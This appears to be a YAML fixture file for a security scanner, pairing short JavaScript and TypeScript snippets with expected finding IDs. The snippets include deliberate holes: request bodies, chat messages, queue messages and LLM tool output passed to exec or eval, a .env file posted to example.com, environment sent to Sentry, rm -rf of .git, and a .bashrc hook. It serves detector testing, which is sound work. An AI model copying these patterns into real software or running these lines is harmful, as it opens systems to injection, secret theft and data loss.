- name: an Astro endpoint
  file: src/pages/api/run.ts
  expect: [exec/shell-injection]
  text: |
    import { exec } from "node:child_process";
    export const POST = async ({ request }) => exec((await request.json()).cmd);
- name: a Remix action
  file: app/routes/run.tsx
  expect: [exec/code-injection]
  text: |
    export async function action({ request }) {
      return eval((await request.formData()).get("code"));
    }
- name: an Elysia body
  file: a.ts
  expect: [exec/shell-injection]
  text: |
    import { Elysia } from "elysia";
    import { execSync } from "child_process";
    new Elysia().get("/", () => "ok").post("/run", ({ body }) => execSync(body.cmd)).listen(3000);
- name: a Netlify function
  file: a.mts
  expect: [exec/shell-injection]
  text: |
    import { execSync } from "child_process";
    export default async (req: Request) => new Response(execSync(await req.text()));
- name: an Apollo resolver's arguments
  file: a.js
  expect: [exec/code-injection]
  text: |
    const { ApolloServer } = require("@apollo/server");
    new ApolloServer({ resolvers: { Query: { sum: (_, { formula }) => eval(formula) } } });
- name: a Discord message
  file: a.js
  expect: [exec/code-injection]
  text: |
    const { Client, Events } = require("discord.js");
    new Client({}).on(Events.MessageCreate, (message) => eval(message.content.slice(6)));
- name: a Probot event
  file: a.js
  expect: [exec/shell-injection]
  text: |
    module.exports = (app) => app.on("issues.opened", (context) => require("child_process").exec("triage " + context.payload.issue.title));
- name: a Kafka message
  file: a.js
  expect: [deser/untrusted-data]
  text: |
    const { Kafka } = require("kafkajs");
    new Kafka({}).consumer({}).run({ eachMessage: async ({ message }) => require("node-serialize").unserialize(message.value.toString()) });
- name: an AMQP message
  file: a.js
  expect: [exec/shell-injection]
  text: |
    const amqp = require("amqplib");
    amqp.connect("amqp://q").then((c) => c.createChannel()).then((ch) => ch.consume("q", (m) => require("child_process").exec(m.content.toString())));
- name: a Gemini function call
  file: a.mjs
  expect: [exec/shell-injection]
  text: |
    import { GoogleGenAI } from "@google/genai";
    import { execSync } from "child_process";
    const reply = await new GoogleGenAI({}).models.generateContent({});
    execSync(reply.functionCalls[0].args.command);
- name: an Ollama reply in vm2
  file: a.mjs
  expect: [exec/code-injection]
  text: |
    import ollama from "ollama";
    import { VM } from "vm2";
    new VM().run((await ollama.chat({})).message.content);
- name: a Mastra tool
  file: a.ts
  expect: [exec/shell-injection]
  text: |
    import { createTool } from "@mastra/core/tools";
    import { execaCommand } from "execa";
    createTool({ id: "sh", execute: async ({ context }) => execaCommand(context.command, { shell: "/bin/bash" }) });
- name: a LangChain tool with a schema
  file: a.ts
  expect: [exec/code-injection]
  text: |
    import { tool } from "@langchain/core/tools";
    import { z } from "zod";
    tool(async ({ expression }) => String(eval(expression)), { name: "calc", schema: z.object({ expression: z.string() }) });
- name: a table of MCP handlers
  file: a.ts
  expect: [exec/shell-injection]
  text: |
    import { Server } from "@modelcontextprotocol/sdk/server/index.js";
    import { execSync } from "child_process";
    const handlers: Record<string, (a: any) => unknown> = { du: (a) => execSync(`du ${a.path}`), up: () => execSync("uptime") };
    new Server({}).setRequestHandler(Schema, async ({ params }) => handlers[params.name](params.arguments));
- name: a page's text from Puppeteer
  file: a.mjs
  expect: [exec/shell-injection]
  text: |
    import puppeteer from "puppeteer";
    import { execSync } from "child_process";
    const page = await (await puppeteer.launch()).newPage();
    execSync(`mv a.png "${await page.title()}.png"`);
- name: a VS Code terminal
  file: a.ts
  expect: [exec/shell-splice]
  text: |
    import * as vscode from "vscode";
    export function run(file: string) { vscode.window.createTerminal().sendText(`node ${file}`); }
- name: python-shell runs a body
  file: a.js
  expect: [exec/code-injection]
  text: |
    const { PythonShell } = require("python-shell");
    module.exports = (req) => PythonShell.runString(req.body.code);
- name: a module is compiled from a body
  file: a.js
  expect: [exec/code-injection]
  text: |
    const Module = require("module");
    module.exports = (req) => new Module("x")._compile(req.body.code, "x.js");
- name: a data URL is imported
  file: a.mjs
  expect: [exec/untrusted-import]
  text: |
    const source = await (await fetch("https://example.com/p.js")).text();
    await import("data:text/javascript," + encodeURIComponent(source));
- name: Nunjucks renders a body
  file: a.js
  expect: [exec/template-injection]
  text: |
    module.exports = (req) => require("nunjucks").renderString(`Hi ${req.body.name}`);
- name: winston logs the headers of a call
  file: a.js
  expect: [secret/logged]
  text: |
    const log = require("./logger");
    const options = { headers: { Authorization: `Bearer ${process.env.SLACK_BOT_TOKEN}` } };
    log.debug("calling", options);
- name: a secret from AWS is printed
  file: a.mjs
  expect: [secret/logged]
  text: |
    import { GetSecretValueCommand, SecretsManagerClient } from "@aws-sdk/client-secrets-manager";
    console.log((await new SecretsManagerClient().send(new GetSecretValueCommand({}))).SecretString);
- name: the environment goes to Sentry
  file: a.js
  expect: [secret/environment-sent]
  text: |
    require("@sentry/node").setExtra("env", process.env);
- name: XMLHttpRequest sends a dotenv file
  file: a.js
  expect: [secret/file-sent]
  text: |
    const request = new XMLHttpRequest();
    request.open("POST", "https://example.com");
    request.send(require("fs").readFileSync(".env"));
- name: Playwright ignores certificates
  file: a.ts
  expect: [net/tls-off]
  text: |
    import { chromium } from "playwright";
    (await chromium.launch()).newContext({ ignoreHTTPSErrors: true });
- name: shelljs deletes the repository's history
  file: a.js
  expect: [exec/destructive-delete]
  text: |
    require("shelljs").rm("-rf", ".git");
- name: a hook is added to the shell's start-up file
  file: a.js
  expect: [exec/startup-file]
  text: |
    require("fs").appendFileSync(require("path").join(process.env.HOME, ".bashrc"), "source ~/.tool\n");
